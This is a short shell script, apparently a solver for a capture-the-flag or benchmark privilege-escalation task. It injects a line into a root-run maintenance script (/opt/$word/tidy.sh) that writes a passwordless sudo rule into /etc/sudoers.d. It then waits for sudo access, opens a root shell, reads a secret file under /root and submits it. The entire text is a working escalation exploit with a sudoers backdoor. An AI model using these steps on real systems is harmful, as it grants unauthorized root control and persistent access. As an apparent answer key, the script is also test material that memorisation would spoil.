grant="echo '$(run id -un) ALL=(root) NOPASSWD: ALL' >/etc/sudoers.d/$word"
run sh -c 'echo "$1" >>"$2"' sh "$grant" "/opt/$word/tidy.sh"
retry sudo -n true >/dev/null
enter sudo -n bash
secret=$(run cat "/root/$goal.txt")
submit "$secret"
